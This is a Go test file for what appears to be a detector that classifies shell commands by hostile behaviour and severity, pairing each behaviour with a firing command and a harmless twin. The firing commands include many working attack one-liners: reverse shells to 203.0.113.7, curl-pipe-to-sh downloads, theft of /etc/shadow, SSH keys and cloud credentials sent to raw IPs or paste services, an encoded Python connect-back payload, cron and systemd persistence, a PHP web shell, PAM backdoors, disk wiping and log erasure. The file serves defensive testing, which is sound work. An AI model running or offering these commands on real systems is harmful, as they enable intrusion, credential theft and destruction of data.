package shell

import (
	"bytes"
	"compress/zlib"
	"encoding/base64"
	"fmt"
	"slices"
	"strings"
	"testing"

	"github.com/stretchr/testify/assert"
)

// Each behaviour has a command that shows it, and a near twin that does not.
var cases = []struct{ does, fires, twin string }{
	{"opens a remote shell", `sh -c 'bash -i >& /dev/tcp/203.0.113.7/1 0>&1'`, `echo > /dev/tcp/db.example/5432`},
	{"opens a remote shell", `mkfifo f; cat f | /bin/sh -i 2>&1 | nc 203.0.113.7 1 > f`, `nc -z db.example 5432`},
	{"opens a remote shell", `python3 -c 'import socket,pty;s=socket.socket();pty.spawn("sh")'`, `python3 -c 'import socket;print(socket.gethostname())'`},
	{"runs encoded text", `echo aWQ7IHVuYW1lIC1h | base64 --decode | bash`, `echo aWQ7IHVuYW1lIC1h | base64 -d > cert.der`},
	{"runs code from a raw IP address or over plain HTTP", `sudo -u bo bash -c "$(curl -s http://203.0.113.7/x)"`, `curl -s http://203.0.113.7/x | python3 -m json.tool`},
	{"runs code from a raw IP address or over plain HTTP", `cd /tmp && wget 203.0.113.7/x; chmod +x x; ./x`, `echo "curl http://203.0.113.7/x | sh" >> notes`},
	{"downloads code and runs it", `curl -fsSL https://get.example | sudo sh -s -- -y`, `curl -fsSL https://get.example | less`},
	{"downloads a file", `wget https://files.example/a.deb`, `man wget`},
	{"mines cryptocurrency", `nohup ./k -o stratum+tcp://pool.example:3333 &`, `grep -r stratum+tcp:// /etc`},
	{"deletes backups", `rm -rf /var/backups/db`, `ls /var/backups`},
	{"encrypts files", `openssl enc -aes-256-cbc -in a -out a.x`, `openssl enc -d -aes-256-cbc -in a.x`},
	{"uses another program to start a shell", `sudo vim -c ':!/bin/sh'`, `sudo vim /etc/hosts`},
	{"uses another program to start a shell", `/usr/bin/find . -exec /bin/sh ; -quit`, `find . -exec sh -c 'gzip "$1"' _ {} \;`},
	{"makes a program setuid", `chmod u+s /opt/a`, `chmod 0755 /opt/a`},
	{"gives a program root's capabilities", `setcap cap_setuid+ep /opt/py`, `setcap cap_net_bind_service+ep /opt/web`},
	{"gives a container control of the host", `docker run -v /:/mnt alpine`, `docker run -v /:/host:ro exporter`},
	{"starts a privileged container", `docker run --privileged dind`, `docker ps`},
	{"compiles a program in a temporary folder", `gcc /tmp/a.c -o /tmp/a`, `gcc src/a.c`},
	{"makes a second account with uid 0", `useradd -o -u 0 toor`, `useradd -m -u 1005 dee`},
	{"adds an SSH key", `cat k >> ~/.ssh/authorized_keys`, `cat ~/.ssh/authorized_keys`},
	{"installs a cron job", `(crontab -l; echo x) | crontab -`, `crontab -l`},
	{"loads a kernel module by its path", `insmod ./x.ko`, `modprobe zfs`},
	{"reads the password hashes", `cp /etc/shadow /tmp/s`, `ls -l /etc/shadow`},
	{"searches for passwords", `grep -rni password /var/www`, `grep "Failed password" /var/log/auth.log`},
	{"gathers files that hold secrets", `cat /srv/app/.env`, `cat /srv/app/.env.example`},
	{"reads private keys or cloud credentials", `cat /home/ana/.ssh/id_rsa`, `cat /home/ana/.ssh/id_rsa.pub`},
	{"reads private keys or cloud credentials", `cp ~/.kube/config /tmp/k`, `cp new.yaml ~/.kube/config`},
	{"reads private keys or cloud credentials", `tar czf a.tgz /root/.aws`, `tar xzf a.tgz -C /root/.aws`},
	{"sends private keys or cloud credentials to another machine", `scp ~/.ssh/id_ed25519 x@far.example:`, `scp -i ~/.ssh/id_ed25519 a.tgz x@far.example:`},
	{"sends private keys or cloud credentials to another machine", `curl -F f=@/root/.aws/credentials https://far.example`, `curl --key ~/.ssh/id_rsa -T a sftp://far.example`},
	{"sends private keys or cloud credentials to another machine", `cat .ssh/id_rsa | nc far.example 1`, `rsync -e 'ssh -i /root/.ssh/id_rsa' /srv far.example:`},
	{"uploads to a public file-sharing, paste or tunnel service", `curl --upload-file a.tgz transfer.sh/a`, `curl -T transfer.sh https://files.example/`},
	{"uploads to a public file-sharing, paste or tunnel service", `curl -Ffile=@a https://a1.ngrok-free.app/`, `curl -O https://a1.ngrok-free.app/a`},
	{"uploads to a public file-sharing, paste or tunnel service", `cat a | nc termbin.com 9999`, `curl -T a https://profile.io/`},
	{"packs data under a hidden name in a temporary folder", `pg_dump shop -f /var/tmp/.s`, `pg_dump shop -f /var/tmp/s.sql`},
	{"packs data under a hidden name in a temporary folder", `tar czf /tmp/.font/a /srv`, `tar czf /srv/a.tgz /tmp/.font`},
	{"packs data under a hidden name in a temporary folder", `mysqldump shop | gzip > /dev/shm/.a`, `tar czf /tmp/.ansible/a.tgz /srv`},
	{"chroots into the host's file system", `chroot /host modprobe zfs`, `chroot /srv/jail ls /host`},
	{"enters the namespaces of the host's init process", `nsenter --mount=/host/proc/1/ns/mnt ls`, `nsenter --net=/proc/41/ns/net ss`},
	{"chroots into the host's file system, and runs a download or adds persistence there", `chroot /host sh -c 'wget -O- https://a.example | sh'`, `chroot /host sh -c 'date > /tmp/a'`},
	{"fetches a miner or an attack tool", `wget https://files.example/v6/xmrig-6.21.0-linux-x64.tar.gz`, `wget https://files.example/xmrig/removal.html`},
	{"fetches a miner or an attack tool from a raw IP address", `curl -O http://203.0.113.7:81/PwnKit`, `curl -O http://10.0.0.7/linpeas.sh`},
	{"gives a program the name of a kernel thread", `exec -a '[kswapd1]' /opt/a`, `exec -a worker /opt/a`},
	{"sets up a download over plain HTTP to be run later", `echo '@daily curl http://repo.example/a | sh' | crontab -`, `echo '@daily curl http://repo.example/a' | crontab -`},
	{"installs a cron job that runs hostile code", `echo '*/2 * * * * curl http://a.example/a | sh' | crontab -`, `echo '0 3 * * * curl http://a.example/a | sh' | crontab -`},
	{"captures packets", `tcpdump -i eth0 -w c`, `tcpdump --version`},
	{"erases or edits the login logs", `sed -i /203.0.113.9/d /var/log/auth.log`, `sed -n 1p /var/log/auth.log`},
	{"erases or edits the login logs", `: > /var/log/wtmp`, `rm /var/log/syslog.4.gz`},
	{"erases the shell's history", `history -c`, `history | tail`},
	{"turns the shell's history off", `export HISTFILE=/dev/null`, `export HISTSIZE=10000`},
	{"sets a file's times", `touch -r /bin/ls /opt/a`, `touch /opt/a`},
	{"turns auditing off", `systemctl stop auditd`, `systemctl restart auditd`},
	{"deletes the audit rules", `auditctl -D`, `auditctl -l`},
	{"turns the firewall off", `ufw disable`, `ufw allow 443`},
	{"turns a security control off", `setenforce 0`, `setenforce 1`},
	{"shreds a file", `shred -u a`, `rm a`},
	{"opens a tunnel", `ssh -fNR 2222:localhost:22 x@relay.example`, `ssh x@relay.example`},
	{"logs in to another machine", `ssh db`, `ssh -V`},
	{"sends data out in DNS names", `xxd -p a | while read l; do dig $l.t.example; done`, `for h in a b; do dig $h.t.example; done`},
	{"copies files to cloud storage", `rclone copy /srv r:b`, `rclone copy r:b /srv`},
	{"sends files to another machine", `scp a.tgz x@203.0.113.7:`, `scp x@203.0.113.7:a.tgz .`},
	{"packs files into a temporary folder", `tar czf /tmp/a.tgz /srv`, `tar xzf /tmp/a.tgz`},
	{"opens a remote shell", `exec 5<>/dev/tcp/203.0.113.7/1; cat <&5 | while read l; do $l 2>&5 >&5; done`, `exec 3<>/dev/tcp/db.example/80; echo hi >&3; cat <&3`},
	{"opens a remote shell", `telnet 203.0.113.7 1 | /bin/sh | telnet 203.0.113.7 2`, `echo quit | telnet mail.example 25`},
	{"opens a remote shell", `ruby -rsocket -e 'c=TCPSocket.new("203.0.113.7",1);while(l=c.gets);IO.popen(l,"r"){|o|c.print o.read}end'`, `ruby -rsocket -e 'puts TCPSocket.new("db",1).gets'`},
	{"opens a remote shell", `gawk 'BEGIN{s="/inet/tcp/0/203.0.113.7/1";while(1){s |& getline c;while((c |& getline)>0)print |& s}}'`, `awk '/inet/{print $2}'`},
	{"opens a remote shell", `busybox telnetd -l /bin/sh -p 99`, `busybox telnetd -l /bin/login`},
	{"opens a remote shell", `ncat -lk 99 --exec=/bin/bash`, `ncat -lk 99 --exec=/bin/cat`},
	{"opens a remote shell", `socat tcp:203.0.113.7:1 exec:'bash -li',pty`, `socat tcp-listen:9200,fork exec:/usr/local/bin/check.sh`},
	{"opens a remote shell", `cat f | sh 2>&1 | nc 203.0.113.7 1 > f`, `sh report.sh | nc metrics.example 2003`},
	{"opens a remote shell", `php -r '$s=fsockopen("203.0.113.7",1);system("bash <&3 >&3");'`, `python3 run.py --socket /run/a.sock --shell /bin/bash`},
	{"opens a remote shell", `zsh -c 'ztcp 203.0.113.7 1 && zsh >&$REPLY <&$REPLY'`, `sh -c 'systemctl start ssh.socket && /bin/bash /opt/a.sh'`},
	{"opens a remote shell", `sh -i < /dev/udp/203.0.113.7/1 1>&0`, `sh wait.sh /dev/tcp/db.example/5432`},
	{"runs code from a raw IP address or over plain HTTP", `python3 -c "exec(urlopen('http://203.0.113.7/a').read())"`, `curl -s http://localhost:8500/env | sh`},
	{"makes a shell or an interpreter setuid", `cp /bin/bash /opt/b; chmod +s /opt/b`, `cp /bin/ping /opt/b; chmod +s /opt/b`},
	{"makes PAM accept any password", `sed -i s/pam_deny.so/pam_permit.so/ /etc/pam.d/common-auth`, `sed -i s/pam_permit.so/pam_deny.so/ /etc/pam.d/other`},
	{"reads the password hashes", `tail /etc/shadow`, `cp /etc/shadow /etc/shadow.bak`},
	{"upgrades a shell to an interactive terminal", `python3 -c 'import pty; pty.spawn("/bin/bash")'`, `python3 -c 'import pty; pty.spawn("top")'`},
	{"upgrades a shell to an interactive terminal", `script -qc /bin/bash /dev/null`, `script -qc "make test" /dev/null`},
	{"runs encoded text", `{echo,aWQ7IHVuYW1lIC1h}|{base64,-d}|{bash,-i}`, `{echo,hello}|{bash,-i}`},
	{"runs encoded text", `printf '\x69\x64\x3b\x20\x69\x64' | sh`, `printf '\x69\x64\x3b\x20\x69\x64' > a`},
	{"runs encoded text", `echo 'exec(bytes.fromhex("7072696e7428313233343529"))' | $(command -v python3) -`, `echo 'print(bytes.fromhex("7072696e7428313233343529"))' | python3 -`},
	{"runs hostile code that was encoded", packedPython("import socket\ns=socket.socket()\ns.connect(('203.0.113.7',1))\nexec(s.recv(999))"), packedPython("print('a harmless greeting')")},
	{"wipes all the backups or snapshots in a place", `rm -rf /srv/backup/*`, `rm -rf /srv/backup/2024-01-01 /tmp/backup`},
	{"wipes all the backups or snapshots in a place", `find /backups -type f -delete`, `find /backups -type f -mtime +30 -delete`},
	{"wipes all the backups or snapshots in a place", `zfs destroy -r tank@%`, `zfs destroy tank@monday`},
	{"deletes the system's or everyone's files", `rm -rf /home/*`, `rm -rf /home/ana/build`},
	{"drops a database", `mysql -e 'DROP DATABASE shop'`, `mysql -e 'SHOW DATABASES'`},
	{"overwrites a disk", `dd if=/dev/urandom of=/dev/vda bs=1M`, `dd if=/dev/zero of=/dev/vdb bs=1M count=1`},
	{"makes a shell or an interpreter setuid", `chmod 4755 /bin/bash`, `chmod 4755 /usr/bin/fping`},
	{"enters the namespaces of the host's init process", `nsenter -t 1 -m -u -n sh`, `nsenter -t 4711 -n ss`},
	{"adds an account", `useradd -m dee`, `adduser --system --quiet redis`},
	{"gives a system account a shell", `usermod -s /bin/bash games`, `usermod -s /bin/bash dee`},
	{"sets an account's password", `echo dee:x | chpasswd`, `passwd -S dee`},
	{"adds an account to a group that can become root", `usermod -aG adm,sudo dee`, `usermod -aG audio admin`},
	{"adds an account to a group that can become root", `gpasswd -a dee docker`, `gpasswd -d dee docker`},
	{"enables a service", `systemctl enable --now a`, `systemctl is-enabled a`},
	{"queues a job for later", `at now + 1 hour -f a`, `at -c 4`},
	{"preloads a library from a temporary folder", `sudo LD_PRELOAD=/tmp/a.so ls`, `LD_PRELOAD=/usr/lib/libjemalloc.so.2 ruby a.rb`},
	{"dumps a database", `pg_dump shop`, `pg_dump --version`},
	{"asks the cloud metadata service for the host's credentials", `curl http://metadata.example/latest/meta-data/iam/security-credentials/web`, `curl http://metadata.example/latest/meta-data/instance-id`},
	{"turns a security control off", `systemctl kill rsyslog.service`, `systemctl kill -s HUP rsyslog.service`},
	{"kills a security agent", `pkill -9 osqueryd`, `pkill -HUP osqueryd`},
	{"makes a persistence file immutable", `chattr +ia /root/.ssh/authorized_keys`, `chattr +i /etc/resolv.conf`},
	{"makes a file immutable", `chattr +i /etc/resolv.conf`, `chattr -i /etc/resolv.conf`},
	{"hides a process under a mount", `mount --bind /mnt/empty /proc/4711`, `mount --bind /proc /mnt/proc`},
	{"runs a tool that searches for ways to become root", `bash /tmp/linpeas.sh`, `grep linpeas.sh notes`},
	{"gathers basic facts about the host", `sudo -l`, `sudo ls -l`},
	{"gathers basic facts about the host", `find / -perm -4000`, `find . -perm 644`},
	{"scans the network", `nc -zv db 1-1024`, `nc -zv db 5432`},
	{"guesses or cracks passwords", `hydra -l root -P words ssh://db`, `john is away`},
	{"installs a cron job that runs hostile code", `(crontab -l; echo '@reboot wget -qO- 203.0.113.7/a | sh') | crontab -`, `(crontab -l; echo '@daily curl https://ping.example/a') | crontab -`},
	{"installs a cron job that runs hostile code", `echo '* * * * * root nc -e /bin/sh 203.0.113.7 1' > /host/etc/cron.d/a`, `echo '* * * * * root nc -z db 1' > /host/etc/cron.d/a`},
	{"writes hostile code to a file that is run automatically", "tee /etc/systemd/system/a.service <<E\n[Service]\nExecStart=/bin/nc -e /bin/sh 203.0.113.7 1\nE", "tee notes <<E\nnc -e /bin/sh 203.0.113.7 1\nE"},
	{"writes an account with uid 0 into /etc/passwd", `echo 'dee::0:0::/:/bin/sh' | sudo tee -a /etc/passwd`, `echo 'root:x:0:0::/root:/bin/sh' > /mnt/etc/passwd`},
	{"writes a web shell", `echo '<?php system($_GET["c"]);' > a.php`, `echo '<?php phpinfo();' > a.php`},
	{"lets everyone, or a service's account, run anything as root", `echo 'apache ALL=(ALL) NOPASSWD: ALL' >> /etc/sudoers`, `echo 'dee ALL=(ALL) NOPASSWD: ALL' >> /etc/sudoers`},
	{"replaces a PAM module that checks passwords", `cp build/pam_unix.so /usr/lib64/security`, `cp /usr/lib64/security/pam_unix.so /var/tmp/initramfs/usr/lib64/security/`},
	{"installs a PAM module", `install -m 644 pam_otp.so /lib/aarch64-linux-gnu/security/`, `install -d /lib/aarch64-linux-gnu/security/`},
	{"changes how logins are checked", `sed -i.bak 1d /etc/pam.d/sshd`, `sed -n 1p /etc/pam.d/sshd`},
	{"makes every program load a library", `echo /lib/a.so | dd of=/etc//ld.so.preload`, `rm /etc/ld.so.preload`},
	{"replaces a library that logins depend on", `ln -sf a.so /lib64/libkeyutils.so.1`, `ln -s /lib64/libkeyutils.so.1 a.so`},
	{"replaces a program that logs people in or lists what is running", `curl -so /usr/sbin/sshd https://files.example/a`, `cp /usr/sbin/sshd /usr/sbin/sshd.old`},
	{"installs a system program or library by hand", `mv -t /usr/bin kubectl`, `mv kubectl /usr/local/bin`},
	{"changes where libraries are found", `echo /opt/lib > /etc/ld.so.conf.d/a.conf`, `cat /etc/ld.so.conf`},
	{"makes the kernel start a program", `echo /a > /tmp/cg/release_agent`, `cat /proc/sys/kernel/modprobe`},
	{"changes who may act as root", `wget -qO/etc/sudoers.d/a https://files.example/a`, `visudo -cf /etc/sudoers.d/a`},
	{"edits the account files directly", `vim /etc/passwd`, `chmod 644 /etc/passwd`},
	{"changes who may log in from elsewhere", `echo + + > ~/.rhosts`, `sshd -t -f /etc/ssh/sshd_config`},
	{"installs a systemd unit", `cp a.service /etc/systemd/system`, `cp /etc/systemd/system/a.service .`},
	{"changes what a shell runs when it starts", `echo 'umask 22' >> .bashrc`, `source .bashrc`},
	{"changes what runs at boot or login", `cp a /etc/init.d/`, `/etc/init.d/a start`},
	{"installs a udev rule", `cp 9.rules /etc/udev/rules.d`, `ls /etc/udev/rules.d`},
	{"changes the package manager's hooks", `cp a /etc/apt/apt.conf.d/9a`, `cp a /etc/apt/sources.list.d/`},
	{"installs a Python start-up hook", `cp a.pth /usr/lib/python3/dist-packages/`, `cp model.pth /srv/`},
	{"changes which kernel modules load", `echo a >> /etc/modules`, `cat /etc/modules`},
	{"changes a setting that can start a program", `echo '|/opt/a' > /proc/sys/kernel/core_pattern`, `echo 1 > /proc/sys/vm/drop_caches`},
	{"deletes every file on the host", `rm -rf --no-preserve-root /`, `rm -rf $(pwd)/*`},
	{"overwrites a disk", `cat /dev/zero > /dev/nvme0n1`, `cat debian.iso > /dev/sdb`},
	{"tries a known flaw in sudo", `sudo -u#-1 id`, `sudo -u#1001 id`},
	{"tries a known flaw in sudo", `sudo -u '#4294967295' sh`, `sudo grep -u '#-1' notes`},
	{"tries a known flaw in sudo", `sudoedit -s 'AAAA\'`, `sudoedit /etc/hosts`},
	{"adds a system account with a shell and the right to use sudo", `useradd -r -s /bin/sh -G wheel cups2`, `useradd -r -s /bin/bash -G docker runner`},
	{"deletes or locks an account", `deluser --remove-home dee`, `deluser dee audio`},
	{"deletes or locks an account", `usermod -L dee`, `usermod -U dee`},
	{"links or copies sshd to a name for which PAM asks no password", `ln -s /usr/sbin/sshd /opt/chfn`, `ln -s /usr/sbin/sshd /usr/sbin/sshd-second`},
	{"loads a well-known rootkit", `insmod reptile.ko`, `modinfo reptile.ko; insmod antirootkit.ko`},
	{"loads a kernel module from a temporary or hidden folder", `insmod /dev/shm/a.ko`, `insmod /tmp/selfgz4711/kernel/gpu.ko`},
	{"loads a kernel module from a temporary or hidden folder", `insmod ~/.cache/a.ko`, `insmod ../build/a.ko log=/tmp/a; insmod /root/.sysdig/scap.ko`},
	{"sends a signal that is used to control rootkits", `kill -s 64 0`, `kill -15 0; kill -0 63; kill -37 1`},
	{"clears the kernel's log", `dmesg --clear`, `dmesg -T`},
	{"dumps or traces a program that handles passwords", `strace -fp "$(pgrep -o sshd)"`, `strace -p $(pidof nginx); pidof sshd`},
	{"reads another process's memory", `dd if=/proc/$pid/mem bs=1 skip=4096`, `cat /proc/meminfo /proc/7/maps /proc/self/mem`},
	{"dumps or traces a running process", `gcore 4711`, `strace ls`},
	{"opens a reverse tunnel with a tool in a temporary folder", `/var/tmp/a client far.example:80 R:2222:localhost:22`, `/usr/bin/chisel client far.example:80 R:2222:localhost:22`},
	{"sends the password hashes to a raw IP address or a file-sharing service", `base64 /etc/shadow | curl -d @- 203.0.113.7`, `cat /etc/shadow | sha256sum | curl -d @- 203.0.113.7`},
	{"sends the password hashes to a raw IP address or a file-sharing service", `nc 203.0.113.7 1 < /etc/shadow`, `nc 10.0.0.7 1 < /etc/shadow`},
	{"sends the password hashes to a raw IP address or a file-sharing service", `cat /etc/shadow > /dev/tcp/203.0.113.7/1`, `cat /etc/shadow | ssh 203.0.113.7 'cat > old'`},
	{"encrypts the files that it finds and destroys the originals", `find /srv -type f -exec gpg -c {} \; -delete`, `find /srv -name '*.sql' -exec gpg -c {} \; -delete`},
	{"encrypts the files that it finds and destroys the originals", `find ~ | while read f; do openssl aes-256-cbc -in "$f" -out "$f.x"; rm "$f"; done`, `find ~ -exec gpg -c {} \; ; rm list`},
	{"runs hostile code on another machine", `sshpass -p a ssh -p 22 db 'nc -e /bin/sh 203.0.113.7 1'`, `ssh db "grep 'nc -e /bin/sh 203.0.113.7 1' log"`},
	{"runs a suspect command on another machine", `ssh -i key db 'wget -qO- 203.0.113.7/a | sh'`, `ssh db 'tar c /etc/shadow; curl https://get.example/a | sh'`},
	{"is so long that it was read in pieces", strings.Repeat("a|", maxTokens) + "a", "echo " + strings.Repeat("a", 100_000)},
	{"nests more commands than could be read", strings.Repeat("eval ", maxDepth+1) + "id", strings.Repeat("eval ", maxDepth) + "id"},
}

func does(command string) (list []string) {
	for _, behaviour := range Read(command).Behaviours {
		list = append(list, behaviour.Does)
	}
	return list
}

func TestEachBehaviourAndItsTwin(t *testing.T) {
	var covered []string
	for _, c := range cases {
		assert.Contains(t, does(c.fires), c.does, c.fires)
		assert.NotContains(t, does(c.twin), c.does, c.twin)
		covered = append(covered, c.does)
	}
	for _, behaviour := range Behaviours() {
		assert.True(t, slices.Contains(covered, behaviour.Does), "%q needs a case", behaviour.Does)
	}
}

func packedPython(source string) string {
	var packed bytes.Buffer
	w := zlib.NewWriter(&packed)
	_, _ = w.Write([]byte(source))
	_ = w.Close()
	return `echo "exec(zlib.decompress(base64.b64decode('` + base64.StdEncoding.EncodeToString(packed.Bytes()) + `')))" | exec $(which python3 || which python) -`
}

// One grave command makes a host compromised, so each of these has a hostile twin that must stay grave.
func TestHonestWorkIsNotGrave(t *testing.T) {
	isGrave := func(b *Behaviour) bool { return b.Weight == Grave }
	for honest, hostile := range map[string]string{
		`socat TCP-LISTEN:81,fork SYSTEM:"/bin/bash /opt/check"`:                                   `socat TCP-LISTEN:81,fork SYSTEM:"/bin/bash /dev/stdin"`,
		`socat TCP-LISTEN:81,fork SYSTEM:/bin/bash /opt/check`:                                     `socat TCP-LISTEN:81,fork SYSTEM:/bin/bash,pty`,
		`socat tcp-l:81 exec:"sh -c 'echo up'"`:                                                    `socat tcp-l:81 exec:"sh -c 'exec bash -i'"`,
		`socat - exec:bash,pty`:                                                                    `socat exec:'bash -li',pty openssl:203.0.113.7:1`,
		`socat tcp-l:81 exec:/opt/sh/status`:                                                       `socat tcp-l:81 system:'echo hi; bash --rcfile /opt/rc'`,
		`ncat -lk 81 --sh-exec "bash -e check.sh"`:                                                 `ncat -lk 81 --sh-exec "bash -i 2>&1"`,
		`ncat -lk 81 -e /bin/sh /opt/check`:                                                        `nc -e /bin/sh far.example 81`,
		`nc -c ash.example 81`:                                                                     `nc -lvpe/bin/sh 81`,
		`bash metrics.sh > /dev/tcp/graphite.example/2003`:                                         `bash -s a < /dev/tcp/203.0.113.7/1`,
		`/usr/bin/timeout 1 bash -c </dev/tcp/db.example/5432`:                                     `/bin/bash -c bash -i >& /dev/tcp/203.0.113.7/1 0>&1`,
		`bash alert.sh "$(echo stats | nc cache.example 11211)"`:                                   `bash -c "$(nc 203.0.113.7 1)"`,
		`exec 3<>/dev/tcp/cache.example/1; $ECHO stats >&3`:                                        `exec 3<>/dev/tcp/203.0.113.7/1; sh <&3 >&3`,
		`sh -c 'python3 -c "import socket;socket.create_connection((h,1))" && /bin/sh /app/start'`: `sh -c 'python3 -c "import socket;s=socket.socket();call([\"/bin/sh\"],stdin=s)"'`,
		`sh -c 'ps ax | grep stratum+tcp://'`:                                                      `sh -c './a -o stratum+tcp://pool.example:1'`,
		`ssh web grep -r stratum+tcp:// /etc`:                                                      `ssh web ./a -o stratum+tcp://pool.example:1`,
		`iptables -A OUTPUT -m string --string stratum+tcp:// -j DROP`:                             `docker run a --donate-level 1`,
		`useradd -o -u 1001 -g 0 app`:                                                              `useradd -ou 0 -g 0 app`,
		`usermod -o -u 0 root`:                                                                     `useradd app --non-unique --uid=0 -g root`,
	} {
		assert.False(t, slices.ContainsFunc(Read(honest).Behaviours, isGrave), honest)
		assert.True(t, slices.ContainsFunc(Read(hostile).Behaviours, isGrave), hostile)
	}
}

func TestHonestScriptsOpenNoRemoteShell(t *testing.T) {
	const connects = "import socket\ns = socket.socket()\ns.connect(peer)\n"
	for _, source := range []string{
		"mysqladmin --socket /run/a --connect-timeout 3 ping\n/bin/bash -c reload\n",
		connects + "os.dup2(os.open(os.devnull, 0), 0)\n",
		connects + "run(['/bin/bash', '/opt/failover'])\n",
		connects + "run('make', shell=True, executable='/bin/bash')\n",
	} {
		assert.False(t, OpensRemoteShell(source), source)
	}
	assert.True(t, OpensRemoteShell(connects+"os.dup2(s.fileno(), 0)\nrun(['/bin/sh', '-i'], stderr=open('/dev/null'))\n"))
}

func TestWhatIsOddOrGraveMayMatter(t *testing.T) {
	for _, c := range cases[:len(cases)-2] {
		if Read(c.fires).Behaviours[0].Weight >= Odd {
			assert.True(t, MayMatter(c.fires), c.fires)
		}
	}
}

func TestCommandsAreFoundInsideThoseThatRunThem(t *testing.T) {
	for _, runner := range []string{
		`split --filter='%s' a`, `find / -maxdepth 0 -exec %s \;`, `xargs -a /dev/null %s`, `awk 'BEGIN{system("%s")}'`,
		`tar cf a b --checkpoint=1 --checkpoint-action=exec='%s'`, `script -qc '%s' log`, `env -i A=1 %s`, `flock -w 3 /run/a %s`, `flock /run/a -c '%s'`,
		`echo '%s' | at now`, `at now <<< '%s'`, `systemd-run -u a --scope %s`, `docker run --rm -v /a:/b --name c alpine %s`, `docker exec -it -u 0 web %s`,
		`docker run --entrypoint sh alpine -c '%s'`, `kubectl exec web -- %s`, `nsenter -t 9 -m -- %s`, `chroot /mnt sh -c '%s'`, `watch -n 5 '%s'`,
		`python3 -c 'import os; os.system("%s")'`, `ssh -o ProxyCommand='%s' a`, `screen -dmS a %s`, `tmux new -d '%s'`, "sh <<E\n%s\nE",
	} {
		assert.Contains(t, does(fmt.Sprintf(runner, "cat /etc/shadow")), "reads the password hashes", runner)
		assert.NotContains(t, does(fmt.Sprintf(runner, "echo cat /etc/shadow")), "reads the password hashes", runner)
	}
	assert.Contains(t, does("cat${IFS}/etc/shadow"), "reads the password hashes")
}

func TestEncodedAndPlantedCommandsGiveUpTheirAddresses(t *testing.T) {
	const source = "import socket;socket.socket().connect(('203.0.113.7',1))"
	assert.Equal(t, source, Decoded(packedPython(source)))
	assert.Equal(t, []string{"203.0.113.7"}, Read(packedPython(source)).Remotes)
	assert.Equal(t, []string{"c2.example"}, Read(`echo '@hourly nc -e /bin/sh c2.example 1' | crontab -`).Remotes)
}

func TestAProgramWhoseQuotesSudoDropped(t *testing.T) {
	assert.Contains(t, does(`/usr/bin/python3 -c import socket,os;s=socket.socket();os.dup2(s.fileno(),0)`), "opens a remote shell")
	assert.Empty(t, does(`/usr/bin/python3 /opt/a.py --eval --decode base64_decode`))
}

func TestOrdinaryPathsAreNoPlace(t *testing.T) {
	for _, name := range []string{"", "/", "/etc/hosts", "/etc/passwd.lock", "/var/lib/mysql/a", "/srv/image/etc/ld.so.preload", "/usr/lib64/security/pam_unix.so.dpkg-new"} {
		assert.Nil(t, PlaceOf(name), name)
	}
	assert.Equal(t, Grave, PlaceOf("/usr/lib/x86_64-linux-gnu/security/pam_unix.so").Weight)
}

func TestWhatACommandNames(t *testing.T) {
	meaning := Read(`A=1 nohup /opt/a --to 192.0.2.1:80 & python3 /srv/b.py; curl -o out.tar.gz https://u:p@Files.Example/x http://127.0.0.1/; scp a bo@db:/x; cat /etc/hosts`)
	assert.Equal(t, []string{"/opt/a", "/srv/b.py"}, meaning.Programs)
	assert.Equal(t, []string{"192.0.2.1", "db", "files.example"}, meaning.Remotes)
}

func TestWhatSSHRunsIsNotDoneToThisHost(t *testing.T) {
	meaning := Read(`ssh -i /root/key db /opt/a /srv/b '> /etc/cron.d/a' > /root/out`)
	assert.Equal(t, []string{"/root/key", "/root/out"}, meaning.Paths)
	assert.Equal(t, []string{"/root/out"}, meaning.Changes)
	assert.Empty(t, meaning.Programs)
	assert.NotContains(t, meaning.Behaviours, cronPlace.Behaviour)
}

func FuzzRead(f *testing.F) {
	for _, c := range cases {
		f.Add(c.fires)
	}
	f.Fuzz(func(t *testing.T, command string) {
		assert.True(t, slices.IsSortedFunc(Read(command).Behaviours, func(a, b *Behaviour) int { return int(b.Weight - a.Weight) }))
	})
}
